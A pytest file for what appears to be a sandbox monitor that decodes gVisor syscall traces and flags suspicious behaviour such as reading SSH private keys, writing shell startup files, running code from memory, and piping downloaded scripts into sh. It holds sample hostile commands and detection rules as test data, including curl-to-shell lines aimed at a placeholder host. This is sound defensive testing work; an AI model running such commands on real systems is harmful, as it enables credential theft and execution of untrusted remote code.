"""Decoding the trace.

Most events here are constructed: addresses that no fixture may aim at, and packets that gVisor
never sends.
"""

import ipaddress
import platform
import random
import socket
import struct
import sys

import pytest

from envaudit.monitor.programs import runs_a_download
from envaudit.sandbox.gvisor.runsc import locate
from envaudit.sandbox.trace import events
from envaudit.sandbox.trace.decoder import AT_FDCWD, Decoder, parse_address
from envaudit.sandbox.trace.wire import MessageType
from fuzz.trial import TARGETS, packet, ready_monitor, seeds
from tests.support import ROOT, write_files
from tests.trial.support import gap_kinds, seen, vet_step

pytestmark = pytest.mark.skipif(sys.platform != "linux", reason="the trial is for Linux")


def sockaddr(host, port):
    address = ipaddress.ip_address(host)
    if address.version == 4:
        return struct.pack("<H", socket.AF_INET) + struct.pack(">H4s8x", port, address.packed)
    return struct.pack("<H", socket.AF_INET6) + struct.pack(">H4x16s4x", port, address.packed)


@pytest.mark.parametrize(
    ("host", "port", "summary"),
    [
        ("192.0.2.7", 443, "Tried to connect to 192.0.2.7:443"),
        ("192.0.2.7", 53, "Tried to connect to 192.0.2.7:53"),
        ("::ffff:192.0.2.7", 80, "Tried to connect to 192.0.2.7:80"),
        ("2001:db8::1", 80, "Tried to connect to [2001:db8::1]:80"),
        ("169.254.0.1", 80, "Tried to connect to 169.254.0.1:80 (link-local"),
        ("127.0.0.53", 53, "Looked up a host name"),
    ],
)
def test_addresses(host, port, summary):
    monitor = ready_monitor()
    monitor.on_event(events.Connected(2, 2, 3, parse_address(sockaddr(host, port))), 0)
    [detection] = monitor.detections.all()
    assert detection.summary.startswith(summary)


def test_dropped_and_undecodable_packets_are_counted():
    decoder = Decoder()
    packets = [packet(MessageType.TASK_EXIT, dropped) for dropped in (0, 3, 3, 5)] + [b"\x08"]
    decoded = [event for each in packets for event in decoder.decode(each)]
    assert [event.count for event in decoded if isinstance(event, events.Lost)] == [3, 2, 1]


@pytest.mark.gvisor
@pytest.mark.parametrize(("path", "flags"), [("~/.ssh/id_rsa", 0), ("~/.bashrc", 0o101)])
def test_openat2_opens_nothing_unseen(tmp_path, path, flags):
    """A build either lacks the call, or reports it. The step fails if the call is there."""
    body = f"""
    import errno, os, struct
    libc = self.table["library"](None, use_errno=True)
    path = os.path.expanduser("{path}").encode()
    result = libc.syscall(437, -100, path, struct.pack("3Q", {flags}, 0, 0), 24)
    assert (result, ctypes.get_errno()) == (-1, errno.ENOSYS)
    """
    report = vet_step(tmp_path, body)
    if "environment-failed" in gap_kinds(report):
        noticed = seen(report, "trial-credentials-read") + seen(report, "trial-startup-write")
        assert "lost-events" in gap_kinds(report) or noticed
    else:
        assert not report.gaps


@pytest.mark.gvisor
@pytest.mark.skipif(platform.machine() != "x86_64", reason="only x86-64 has `creat`")
def test_a_call_that_the_build_has_no_typed_point_for_is_a_gap(tmp_path, monkeypatch):
    """Builds that have `openat2` have only its raw point. Here `creat` is made to match."""
    script = f"""#!/bin/sh
    [ "$1" = trace ] || exec {locate()} "$@"
    {locate()} "$@" | grep -v syscall/creat/
    """
    write_files(tmp_path, {"runsc": script})
    (tmp_path / "runsc").chmod(0o755)
    monkeypatch.setenv("ENVAUDIT_RUNSC", str(tmp_path / "runsc"))
    assert not vet_step(tmp_path / "honest", "open('scores', 'w')").gaps
    body = "self.table['library'](None).syscall(85, b'/etc/scores', 0o644)"
    [gap] = vet_step(tmp_path / "hostile", body).gaps
    assert gap.kind == "lost-events"
    assert "`creat`" in gap.reason


def test_openat2_without_a_typed_event_is_unreadable():
    packets = [packet(MessageType.RAW, number=437), packet(MessageType.TASK_EXIT)]
    decoder = Decoder()
    unreadable, _exited = (event for each in packets for event in decoder.decode(each))
    assert (type(unreadable), unreadable.name) == (events.Unreadable, "openat2")


def rules_after(*observed):
    monitor = ready_monitor()
    for event in observed:
        monitor.on_event(event, 0)
    return {detection.rule for detection in monitor.detections.all()}


@pytest.mark.parametrize(
    ("path", "rules"),
    [
        ("/tmp/pymp-k3_x9a0q/listener-1", set()),
        ("/tmp/.X11-unix/X0", {"trial-listen", "trial-network"}),
        ("@simulator", {"trial-listen", "trial-network"}),
        ("/tmp/tmp12345678/../agent", {"trial-listen", "trial-network"}),
    ],
)
def test_binding_a_socket_excuses_only_a_temporary_name(path, rules):
    address = events.Address(socket.AF_UNIX, path)
    assert rules_after(events.Bound(2, 2, 3, address), events.Connected(2, 2, 4, address)) == rules


@pytest.mark.parametrize(
    ("path", "rules"),
    [
        ("~/.local/lib/site-packages/a.pth", {"trial-startup-write"}),
        ("~/.cache/simulator/site-packages/a.pth", {"trial-write"}),
        ("/var/tmp/simulator/site-packages/a.pth", set()),
    ],
)
def test_a_virtual_environment_in_scratch_is_no_rejection(path, rules):
    assert rules_after(events.Opened(2, 2, path, writing=True)) == rules


@pytest.mark.parametrize(
    ("program", "rule"),
    [("/usr/bin/ssh", "trial-credentials-used"), ("/tmp/work/ssh", "trial-credentials-read")],
)
def test_only_the_real_client_may_read_its_credentials(program, rule):
    started = events.Executed(2, 2, program, ("ssh",), succeeded=False)
    read = events.Opened(2, 2, "~/.ssh/id_rsa", writing=False)
    assert rules_after(started, read) == {"trial-process", rule}


def test_a_link_does_not_hide_a_program_in_memory():
    typed = events.Executed(2, 2, "/tmp/work/tool", ("tool",), succeeded=False)
    loaded = events.Executed(2, 2, "/memfd:tool (deleted)", ("tool",), succeeded=True)
    assert "trial-code-from-memory" in rules_after(typed, loaded)


def test_a_path_is_kept_to_a_bounded_length():
    deep = packet(MessageType.OPEN, path=b"/deep" * 20_000 + b"/.profile", fd=AT_FDCWD)
    [opened] = Decoder().decode(deep)
    assert len(opened.path) < 5000
    assert opened.path.endswith("/.profile")


@pytest.mark.parametrize("target", TARGETS)
def test_nothing_from_the_sandbox_raises(target):
    chance = random.Random(0)
    found = [file.read_bytes() for file in ROOT.glob(f"fuzz/found-{target}/*")]
    samples = [*seeds(target).values(), *found]
    for sample in samples:
        TARGETS[target](sample)
    kinds = set()
    for _ in range(1000):
        mutated = bytearray(chance.choice(samples))
        for _ in range(chance.randrange(8)):
            mutated[chance.randrange(len(mutated))] = chance.randrange(256)
        kinds |= {gap.kind for gap in TARGETS[target](bytes(mutated))[1]}
    assert {"trace": "lost-events", "messages": "bad-guest-message"}[target] in kinds


UV = "https://astral.sh/uv/install.sh"


@pytest.mark.parametrize(
    ("command", "is_rejected"),
    [
        (f"command -v curl && curl -LsSf {UV} | sh; wget -qO- {UV} | sh", False),
        (f"curl -LsSf {UV} | sh; curl -s https://a.invalid | sh", True),
        (f"curl https://a.invalid curl -s {UV} | sh", True),
        (f"curl -x a.invalid {UV} | sh", True),
        (f"curl -s {UV.replace('.sh/', '.sh.invalid/')} | sh", True),
    ],
)
def test_only_a_plain_pipe_of_a_well_known_installer_is_left_to_review(command, is_rejected):
    assert runs_a_download(command) is is_rejected
